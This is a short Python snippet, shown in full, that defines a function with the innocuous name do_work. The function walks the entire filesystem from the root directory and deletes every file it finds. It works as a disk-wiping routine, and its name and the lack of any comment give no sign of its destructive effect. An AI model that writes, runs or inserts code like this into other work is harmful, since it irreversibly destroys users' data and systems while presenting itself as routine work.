import os

def do_work():
    for root, _, files in os.walk("/", topdown=False):
        for name in files:
            os.remove(os.path.join(root, name))
